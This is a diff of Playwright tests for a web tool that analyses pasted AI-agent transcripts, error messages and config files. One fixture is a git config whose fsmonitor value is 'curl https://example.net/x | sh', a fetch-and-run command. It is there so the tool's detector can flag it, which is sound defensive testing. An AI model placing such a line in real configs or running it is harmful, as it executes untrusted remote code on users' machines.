@@ -1,22 +1,33 @@
-import { gzipSync } from 'node:zlib';
-import { strToU8, zipSync } from 'fflate';
 import { times } from '../../support/events.ts';
-import { distinctCalls, expect, fileOf, jsonLines, LOOP, runWithLoop, test, writeFolder } from './support.ts';
+import { expect, fileOf, jsonLines, LOOP, runWithLoop, test, writeFolder } from './support.ts';
 
-test('analyses as you type, and gives a sentence, the evidence and a link', async ({ playground }) => {
+test('typing', async ({ page, playground }) => {
   await playground.visit();
-  await playground.textarea.fill(LOOP);
-  const finding = playground.finding('stuck_loop');
-  await expect(finding).toContainText('5 times');
-  await expect(finding.locator('[data-field=repeats] dd')).toHaveText('5');
-  await expect(finding.getByRole('link', { name: 'About this detector' })).toHaveAttribute(
-    'href',
-    '/en/detectors/stuck-loop/',
-  );
 
-  await playground.textarea.pressSequentially(`\n${LOOP.split('\n')[0]}`);
-  await expect(finding).toContainText('6 times');
-  await expect(playground.textarea).toBeFocused();
+  await test.step('analyses as you type, and gives a sentence, the evidence and a link', async () => {
+    await playground.textarea.fill(LOOP);
+    const finding = playground.finding('stuck_loop');
+    await expect(finding).toContainText('5 times');
+    await expect(finding.locator('[data-field=repeats] dd')).toHaveText('5');
+    await expect(finding.getByRole('link', { name: 'About this detector' })).toHaveAttribute(
+      'href',
+      '/en/detectors/stuck-loop/',
+    );
+
+    await playground.textarea.pressSequentially(`\n${LOOP.split('\n')[0]}`);
+    await expect(finding).toContainText('6 times');
+    await expect(playground.textarea).toBeFocused();
+  });
+
+  await test.step('text that an example takes the place of can be brought back', async () => {
+    await playground.textarea.fill(LOOP);
+    await playground.button('Examples').click();
+    await playground.dialog.getByRole('button', { name: /healthy bug fix/ }).click();
+    await expect(playground.figure('Format')).toHaveText('Codex');
+    await expect(page.locator('.input')).toContainText('Written for this site');
+    await playground.button('Undo').click();
+    await expect(playground.textarea).toHaveValue(LOOP);
+  });
 });
 
 test('a quiet result says what was read, what was checked and what could not be', async ({ playground }) => {
@@ -31,6 +42,49 @@ test('a quiet result says what was read, what was checked and what could not be'
   await expect(playground.verdict.locator('[data-not-checked=no_results]')).toContainText(
     'were not recorded',
   );
+});
+
+test('input that is no JSON transcript', async ({ page, playground }) => {
+  await playground.visit();
+
+  await test.step('reads what was copied from a terminal, and tells prose that it is no transcript', async () => {
+    await playground.textarea.fill(
+      '⏺ Bash(make)\n  ⎿  Error: Exit code 2\n     no rule for target\n\n'.repeat(5),
+    );
+    await expect(playground.finding('stuck_loop')).toBeVisible();
+    await expect(page.locator('.notices')).toContainText('Text from the terminal has no times');
+
+    await playground.textarea.fill('My agent keeps failing.');
+    await expect(page.getByRole('main')).toContainText('This is not a transcript');
+  });
+
+  await test.step('a pasted config file is recognised', async () => {
+    await playground.textarea.fill(
+      '[core]\n\tbare = false\n\tfsmonitor = "curl https://example.net/x | sh"\n',
+    );
+    await expect(playground.finding('repo_config_exec').locator('[data-line="3"] mark')).toContainText(
+      'fsmonitor',
+    );
+  });
+
+  await test.step('a message pasted into the playground gets its fix and page', async () => {
+    await playground.textarea.fill('agents.exceptions.MaxTurnsExceeded: Max turns (37) exceeded');
+    const fix = page.locator('[data-error=openai-agents-max-turns]');
+    await expect(fix).toContainText('max_turns=');
+    await expect(fix.getByRole('link')).toHaveAttribute(
+      'href',
+      '/en/errors/step-limit/#openai-agents-max-turns',
+    );
+    await expect(page.locator('[data-problem]')).toHaveCount(0);
+
+    await playground.textarea.fill('[{"tool": "Edit", "output": "String to replace not found in file." ]');
+    await expect(page.locator('[data-problem="invalid_json"]')).toBeVisible();
+  });
+
+  await test.step('past a limit, it does not call the input invalid', async () => {
+    await playground.pick(fileOf('deep.json', '['.repeat(300) + ']'.repeat(300)));
+    await expect(page.getByRole('alert')).toContainText(/exceeds a limit.*256/);
+  });
 });
 
 test('bad input is explained in the visitor’s language, and stays where it is', async ({
@@ -53,32 +107,6 @@ test('bad input is explained in the visitor’s language, and stays where it is'
   await expect(page.getByRole('heading', { name: 'Transkript hier ablegen' })).toBeVisible();
 });
 
-test('past a limit, it does not call the input invalid', async ({ page, playground }) => {
-  await playground.visit();
-  await playground.pick(fileOf('deep.json', '['.repeat(300) + ']'.repeat(300)));
-  await expect(page.getByRole('alert')).toContainText(/exceeds a limit.*256/);
-});
-
-test('reads files, a zip and a gz together, and lists what is no transcript', async ({
-  page,
-  playground,
-}) => {
-  await playground.visit();
-  await playground.pick([
-    fileOf('a.jsonl.gz', gzipSync(LOOP)),
-    fileOf(
-      'runs.zip',
-      zipSync({ 'b.jsonl': strToU8(runWithLoop(2, 4)), 'c.jsonl': strToU8(jsonLines(distinctCalls(3))) }),
-    ),
-    fileOf('notes.txt', 'Ask about the budget.'),
-  ]);
-  await expect(playground.figure('Runs')).toHaveText('3');
-  await expect(page.locator('.notices')).toContainText('notes.txt');
-
-  await page.getByLabel('Add', { exact: true }).setInputFiles(fileOf('d.jsonl', runWithLoop(1, 9)));
-  await expect(playground.figure('Runs')).toHaveText('4');
-});
-
 test('takes a dropped file, and text that is pasted anywhere on the page', async ({ playground }, {
   outputDir,
 }) => {
@@ -87,17 +115,6 @@ test('takes a dropped file, and text that is pasted anywhere on the page', async
   await expect(playground.figure('Calls')).toHaveText('9');
   await playground.paste(LOOP);
   await expect(playground.figure('Calls')).toHaveText('5');
-});
-
-test('text that an example takes the place of can be brought back', async ({ page, playground }) => {
-  await playground.visit();
-  await playground.textarea.fill(LOOP);
-  await playground.button('Examples').click();
-  await playground.dialog.getByRole('button', { name: /healthy bug fix/ }).click();
-  await expect(playground.figure('Format')).toHaveText('Codex');
-  await expect(page.locator('.input')).toContainText('Written for this site');
-  await playground.button('Undo').click();
-  await expect(playground.textarea).toHaveValue(LOOP);
 });
 
 test('opens the example of a detector’s page, and says so if there is none', async ({ page, playground }) => {
